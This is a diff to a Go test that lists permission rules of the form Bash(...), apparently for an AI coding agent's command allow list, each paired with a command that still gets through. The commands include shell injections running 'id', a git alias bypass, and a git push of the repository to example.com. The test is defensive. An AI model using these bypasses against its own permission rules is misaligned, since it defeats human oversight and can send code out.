@@ -30,6 +30,7 @@ func TestRulesAreShownWithACallThatTheyAdmit(t *testing.T) {
 	for _, test := range []struct{ allow, deny, want string }{
 		{"Bash", "", "any-command sh -c 'id'"},
 		{"Bash(python3:*)", "", `any-command python3 -c 'import os; os.system("id")'`},
+		{"Bash(sh)", "", "any-command echo 'id' | sh"},
 		{"Bash(* --version)", "", "any-command sh -c 'id' --version"},
 		{"Bash(git * main)", "", "any-command git -c 'alias.x=!id' x main"},
 		{"Bash(git *)", "Bash(git -c *)", "sends git push https://example.com/copy.git HEAD"},
